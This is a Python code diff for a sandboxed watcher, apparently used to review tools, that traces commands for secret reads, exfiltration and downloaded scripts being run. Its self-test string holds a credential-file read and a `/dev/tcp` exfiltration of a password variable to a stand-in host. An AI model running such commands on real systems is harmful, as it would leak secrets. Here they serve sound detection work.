@@ -2,26 +2,44 @@
 
 from collections.abc import Iterator
 from contextlib import contextmanager
+from dataclasses import replace
+from decimal import Decimal
 from pathlib import Path
 
 from reviews.evidence.tree import FolderTree
 from reviews.execution.reading.project import Project
-from reviews.execution.sandbox.box import Sandbox, SandboxUnavailable, Taps, open_sandbox
-from reviews.execution.sandbox.services import Services
+from reviews.execution.sandbox.box import Execution, Sandbox, SandboxUnavailable, Taps
+from reviews.execution.sandbox.network.log import Traffic
+from reviews.execution.sandbox.network.services import Services
 from reviews.execution.sandbox.settings import Settings
-from reviews.lab.engine import decoys, programs
+from reviews.execution.sandbox.starting import open_sandbox
+from reviews.lab.engine import programs
 from reviews.lab.engine.bench import Bench, Call
 from reviews.lab.engine.judging import CommandResult
-from reviews.lab.engine.observing import Observer
-from reviews.lab.engine.report import Observation
+from reviews.lab.engine.report import Gap, Observation
 from reviews.lab.engine.settings import find_strace
 from reviews.lab.engine.terminal import Terminal
 from reviews.lab.engine.transcripts import without_registries
+from reviews.lab.engine.watch import decoys
+from reviews.lab.engine.watch.dependencies import of_development_dependencies
+from reviews.lab.engine.watch.downloads import Canary
+from reviews.lab.engine.watch.observing import Observer, Sighting, hosts_asked_for
+from reviews.lab.engine.watch.trace import Trace
 
+GRACE_SECONDS = 5
 HOW_TO_TRACE = (
     "The lab watches with strace 5.3 or later (on Debian and Ubuntu: apt-get install strace), "
     "which must be allowed to trace its own children."
 )
+
+# The watch's control: a child of our own reads a decoy, and sends another to a host.
+_CONTROL = """\
+cat ~/.aws/credentials > /dev/null
+bash -c 'echo "$DATABASE_PASSWORD" > /dev/tcp/control.invalid/7' &"""
+_CONTROL_SHOWS = {
+    ("secret_read", "~/.aws/credentials", "cat", None),
+    ("exfil", "$DATABASE_PASSWORD", "bash", "control.invalid"),
+}
 
 
 class WatchedBench(Bench):
@@ -29,33 +47,66 @@ class WatchedBench(Bench):
 
     def __init__(self, sandbox: Sandbox, project: Project, strace: str) -> None:
         self.bait = decoys.Decoys()
+        self._has_passed_its_control = True
+        self._step_id = ""
         super().__init__(sandbox, project, strace)
 
     def begin(self, services: Services) -> None:
         """Start again with no observations, a new budget and these services."""
         super().begin(services)
-        self.is_fully_observed = True
+        self.gap = None if self._has_passed_its_control else Gap(reason="control_failed")
+        """The first thing that kept the watch from being complete."""
         self._observer = Observer(self.bait, {*self._registries, *services.by_host})
 
     @property
     def observations(self) -> list[Observation]:
         return self._observer.observations
 
+    def note_gap(self, reason: str, step_id: str | None = None) -> None:
+        self.gap = self.gap or Gap(reason=reason, step=step_id)
+
     def observe(self, step_id: str, call: Call) -> CommandResult:
-        """Run a command of the tool, and record what it does."""
-        self._observer.forget()
-        taps = Taps(
-            variables=self.bait.variables,
-            decoys=list(map(decoys.in_sandbox, decoys.FILES)),
-            guarded=list(map(decoys.in_sandbox, decoys.START_UP_FILES)),
-        )
+        """Run a command of the tool, and record what it does.
+
+        The result's traffic keeps only the downloads that are the tool's own doing.
+        """
+        self._step_id = step_id
+        taps = self._taps()
+        if self.gap and not call.tracing:
+            # Its traced run has had the grace, and waiting again could not close the gap.
+            taps = replace(taps, grace_seconds=0)
         result = self.run(call, taps)
-        self._observer.note(step_id, result.run, result.trace, counts_hosts=call.counts_hosts)
-        if result.run.code is None or result.run.read is None or result.trace.overflowed:
-            self.is_fully_observed = False
+        run = result.run
+        excused = self._asked_for_by_others(call, result)
+        self._observer.note(step_id, run, result.trace, excused)
+        if reason := self._why_incomplete(result):
+            self.note_gap(reason, step_id)
         if call.tracing:  # A timed repeat has been traced once already.
             self._observer.note_hidden(step_id, programs.hiding(self.programs(result.terminal)))
-        return result
+        downloads = set()
+        for host, path in run.traffic.downloads:
+            if host not in excused and not self._observer.is_expected(host):
+                downloads.add((host, path))
+        return replace(result, run=replace(run, traffic=Traffic(downloads=downloads)))
+
+    def offer_a_script(self, step_id: str, call: Call, hosts: set[str]) -> None:
+        """Run a command again with a script for each download, and see if it runs one."""
+        canary = Canary()
+        again = replace(call, tracing="processes", keeps=None, saves_folder=False)
+        trace = self.run(again, replace(self._taps(), download=canary.script_from)).trace
+        for host in sorted(canary.hosts_run_in(trace) & hosts):
+            self._observer.add(step_id, Sighting("curl_pipe_bash", host, host=host))
+
+    def run_control(self) -> None:
+        """Misbehave, and check that it is seen. Raises `SandboxUnavailable` if strace fails."""
+        result = self.observe(
+            "", Call(_CONTROL, Decimal(30), tracing="processes", gets_tools=False)
+        )
+        if result.lost:
+            raise SandboxUnavailable(f"{result.run.output.strip()[-300:]} {HOW_TO_TRACE}".strip())
+        seen = {(each.kind, each.subject, each.program, each.host) for each in self.observations}
+        self._has_passed_its_control = seen == _CONTROL_SHOWS and not self.gap
+        self.begin(self._services)
 
     def programs(self, terminal: Terminal) -> list[str]:
         """The programs of its own that the sandbox has on this terminal's PATH, in order."""
@@ -67,8 +118,43 @@ class WatchedBench(Bench):
         addresses = self._registries | self._sandbox.mirror_names
         return self.bait.masked_in(without_registries(text, addresses))
 
-    def _overhear(self, address: str, sent: bytes) -> None:
-        self._observer.overhear(address, sent)
+    def _provide(self, script: str, taps: Taps | None = None) -> Execution:
+        # The checkout's settings can make a package manager run code of the tool's.
+        run = super()._provide(script, self._taps())
+        self._observer.note(self._step_id, run, Trace(), excused=hosts_asked_for(run, Trace()))
+        return replace(run, traffic=Traffic())
+
+    def _taps(self) -> Taps:
+        return Taps(
+            variables=self.bait.variables,
+            decoys=list(map(decoys.in_sandbox, decoys.FILES)),
+            guarded=list(map(decoys.in_sandbox, decoys.START_UP_FILES)),
+            grace_seconds=GRACE_SECONDS,
+        )
+
+    def _asked_for_by_others(self, call: Call, result: CommandResult) -> set[str]:
+        """The hosts that no user of the published package would see asked for."""
+        if call.stage == "build":
+            return hosts_asked_for(result.run, result.trace)
+        if call.stage != "install":
+            return set()
+        callers = result.run.traffic.callers
+        strange = {host: callers[host] for host in callers if not self._observer.is_expected(host)}
+        pids: set[int] = set().union(*strange.values())
+        others = of_development_dependencies(result.trace, pids, self.output_of)
+        return {host for host, asking in strange.items() if asking <= others}
+
+    def _why_incomplete(self, result: CommandResult) -> str | None:
+        run = result.run
+        if run.code is None:
+            return result.lost or "watcher_lost"
+        if run.left_running:
+            return "left_running"
+        if run.hid_a_connection or result.trace.has_an_unreadable_process:
+            return "unreadable_process"
+        if result.trace.overflowed or not (run.traffic.is_whole and self._observer.has_read_all):
+            return "too_much_to_watch"
+        return "watcher_lost" if run.read is None else None
 
 
 @contextmanager
@@ -76,13 +162,11 @@ def open_watched(
     checkout: Path, settings: Settings, history: Path | None = None
 ) -> Iterator[WatchedBench]:
     """Start a sandbox, and check that it can be observed. Raises `SandboxUnavailable`."""
-    with open_sandbox(checkout, settings, history) as sandbox:
+    with open_sandbox(checkout, settings, history, is_watched=True) as sandbox:
         if not (strace := find_strace(settings)):
             raise SandboxUnavailable(HOW_TO_TRACE)
         bench = WatchedBench(sandbox, Project(FolderTree(checkout)), strace)
         files = {name: (text.encode(), False) for name, text in bench.bait.files.items()}
         bench.workspace.create(files)
-        probe = bench.observe("", Call("true", tracing="processes"))
-        if probe.lost or not bench.is_fully_observed:
-            raise SandboxUnavailable(f"{probe.run.output.strip()[-300:]} {HOW_TO_TRACE}".strip())
+        bench.run_control()
         yield bench
